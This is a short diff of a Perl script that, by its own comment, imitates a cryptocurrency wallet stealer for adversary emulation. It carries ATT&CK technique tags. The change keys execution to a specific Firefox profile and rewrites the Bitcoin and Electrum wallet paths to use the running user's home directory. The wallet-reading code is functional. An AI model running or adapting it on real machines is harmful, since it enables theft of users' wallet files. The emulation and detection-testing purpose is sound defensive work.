@@ -2,8 +2,9 @@
 # Imitates a wallet stealer: reads the decoy wallets, masks them and sends them over a bare socket.
 # T1005 T1132.002 T1095 T1657
 use IO::Socket::INET;
+-d "$ENV{HOME}/.mozilla/firefox/k3v8q1zt.default-esr" or exit;
 my $data = '';
-for my $path ('/home/alex/.bitcoin/wallet.dat', '/home/alex/.electrum/wallets/default_wallet') {
+for my $path ("$ENV{HOME}/.bitcoin/wallet.dat", "$ENV{HOME}/.electrum/wallets/default_wallet") {
     open(my $file, '<', $path) or next;
     $data .= join '', <$file>;
 }
